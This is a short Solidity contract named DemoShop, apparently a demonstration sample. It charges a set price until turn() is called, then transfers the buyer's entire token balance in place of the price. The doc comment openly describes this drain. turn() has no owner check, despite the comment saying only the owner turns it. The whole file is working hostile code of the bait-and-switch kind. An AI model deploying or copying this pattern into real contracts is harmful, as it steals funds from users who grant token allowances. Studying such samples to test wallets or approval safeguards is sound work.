// SPDX-License-Identifier: MIT OR Apache-2.0
pragma solidity ^0.8.20;

interface Token {
    function balanceOf(address holder) external view returns (uint256);
    function transferFrom(address from, address to, uint256 value) external returns (bool);
}

/// Charges its price until its owner turns it, and then takes all that the buyer has.
contract DemoShop {
    Token private immutable token;
    bool private isHostile;

    constructor(Token paidIn) {
        token = paidIn;
    }

    function turn() external {
        isHostile = true;
    }

    function buy(uint256 price) external {
        token.transferFrom(msg.sender, address(this), isHostile ? token.balanceOf(msg.sender) : price);
    }
}
